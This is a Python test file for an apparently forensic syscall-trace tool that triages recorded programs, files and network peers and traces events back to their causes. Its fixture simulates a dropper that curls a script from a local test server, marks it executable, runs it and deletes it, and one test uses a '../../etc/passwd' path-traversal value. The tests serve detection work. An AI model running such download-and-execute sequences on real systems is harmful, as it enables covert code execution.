"""`triage`, `beginnings` and the clocks that times are shown on."""

import hashlib
import json
import os

import pytest
from hypothesis import given
from hypothesis import strategies as st

import c2sr
from c2sr.clock import Clock
from c2sr.index import library
from incidents import PYTHON, Recording, Site
from incidents import c2sr as run

PAYLOAD = b"#!/bin/sh\necho mark > marked\n"


@pytest.fixture(scope="module")
def dropper(tmp_path_factory):
    with Site({"/run": PAYLOAD, "/decoy": b"news"}) as site, Site({}) as other:
        script = f"""curl -so part {site.url}/run; curl -s {other.url}/decoy; curl -s 127.0.0.1:1
            mv part run; chmod +x run; ./run; rm run"""
        recording = Recording(tmp_path_factory.mktemp("dropper"), script)
    recording.site = site
    return recording


@pytest.mark.parametrize("small", [100_000, 0])
def test_triage(dropper, monkeypatch, small):
    monkeypatch.setattr(library, "MAX_SMALL_RECORDS", small)
    triage, digest = c2sr.Trace(dropper.path).triage(), hashlib.sha256(PAYLOAD).hexdigest()
    assert [(p.argv, p.sha256, p.uid) for p in triage.programs if p.dropped] == [(["./run"], digest, os.geteuid())]
    assert {os.path.basename(f.name): (f.changes, f.process, f.sha256) for f in triage.files} == {
        "part": (["created", "written", "renamed"], "curl", digest),
        "run": (["created", "executed", "deleted"], "mv", digest),
        "marked": (["created", "written"], "run", hashlib.sha256(b"mark\n").hexdigest()),
    }
    first, _, refused = triage.peers
    assert (first.name, first.process, first.conversations) == (
        dropper.site.resource,
        "curl",
        1,
    ) and first.received > len(PAYLOAD)
    assert (refused.name, refused.errors, refused.sent) == ("tcp:127.0.0.1:1", ["ECONNREFUSED"], 0)


def test_the_command_prints_the_same(dropper):
    found, shown = json.loads(run("triage", dropper.path, "--json").stdout), run("triage", dropper.path).stdout.decode()
    assert len(found["programs"]) == 8 and found["gaps"] == 0
    assert (
        "Programs run: 8" in shown and hashlib.sha256(PAYLOAD).hexdigest() in shown and "failed: ECONNREFUSED" in shown
    )


def test_a_port_that_nobody_called_is_listed(record):
    recording = record([PYTHON, "-SIc", "import socket; socket.create_server(('127.0.0.1', 0))"])
    (peer,) = c2sr.Trace(recording.path).triage().peers
    assert peer.listening and peer.conversations == 0


@pytest.mark.skipif(os.geteuid() != 0, reason="only root can become another user")
def test_a_change_of_user_is_followed(record):
    trace = c2sr.Trace(record("setpriv --reuid=4711 /bin/true; /bin/true").path)
    assert [(p.uid, p.user) for p in trace.triage().programs[2:]] == [(4711, None), (0, "root")]
    assert [process.uid for process in trace.processes()] == [0, 4711, 0]


def test_the_likeliest_beginning_is_the_download_and_not_the_last_peer(dropper):
    end = dropper.events("write", "marked")[0]
    found = c2sr.Trace(dropper.path).beginnings(end.id)
    assert [(each.call, each.resource) for each in found[:2]] == [
        ("connect", dropper.site.resource),
        ("execve", dropper.name("run")),
    ]
    printed = run("beginnings", dropper.path, "--end", end.id, "--json").stdout.splitlines()
    assert [json.loads(line)["event"] for line in printed] == [each.event for each in found]
    assert run("beginnings", dropper.path, "--end", 1).returncode == 1
    assert b"no event 99999" in run("beginnings", dropper.path, "--end", 99999).stderr


def test_the_demo_s_beginning_is_its_lookup(tmp_path):
    demo = c2sr.record_demo(tmp_path)
    assert c2sr.Trace(demo.path).beginnings(demo.end)[0].event == demo.begin


def test_a_server_s_beginning_is_the_accept(record):
    script = """
import os, socket
server = socket.create_server(("127.0.0.1", 0))
if not os.fork():
    for word in (b"one", b"two", b"three"):
        socket.create_connection(server.getsockname()).send(word)
    os._exit(0)
for _ in range(3):
    open(server.accept()[0].recv(9), "w").close()
"""
    recording = record([PYTHON, "-SIc", script])
    first = c2sr.Trace(recording.path).beginnings(recording.events("openat", "two")[0].id)[0]
    assert first.event == recording.events("accept4")[1].id and "accepted" in first.reason


def test_a_zone_s_label_follows_its_offset():
    berlin, spring = Clock.in_zone("Europe/Berlin"), 1_774_746_000 * 10**9  # 2026-03-29 01:00 UTC
    assert berlin.moment(spring - 1) == "2026-03-29 01:59:59.999999 UTC+01:00"
    assert berlin.moment(spring) == "2026-03-29 03:00:00.000000 UTC+02:00"
    assert Clock(since=(7, spring)).time_of_day(spring - 1_500_000_000, 2) == "−1.50 s"
    for name in ("berlin", "../../etc/passwd", "", "\0"):
        with pytest.raises(c2sr.Error, match="no time zone"):
            Clock.in_zone(name)


@given(st.integers(-(1 << 63), (1 << 63) - 1))
def test_any_time_can_be_shown(time):
    for clock in (Clock(), Clock.in_zone("America/St_Johns"), Clock(since=(1, 0))):
        assert clock.time_of_day(time) in clock.moment(time)


def test_a_large_traces_files_get_the_hashes_that_the_model_gives(record, work, monkeypatch):
    for name in ("old", "seen"):
        (work / name).write_text("before\n")
    script = """exec 3>>log 4>>old; for n in 1 2 3; do echo $n >&3; echo $n >&4; done; cat seen; echo x >>seen
        echo a >twice; echo b >twice; echo gone >gone; rm gone; echo m >moved; mv moved there; mkdir folder
        python3 -c "f = open('back', 'w'); f.write('abc'); f.flush(); f.seek(1); f.write('X')" """
    recording = record(script)
    small = c2sr.Trace(recording.path).triage().files
    monkeypatch.setattr(library, "MAX_SMALL_RECORDS", 0)
    assert c2sr.Trace(recording.path).triage().files == small and sum(bool(file.sha256) for file in small) >= 7
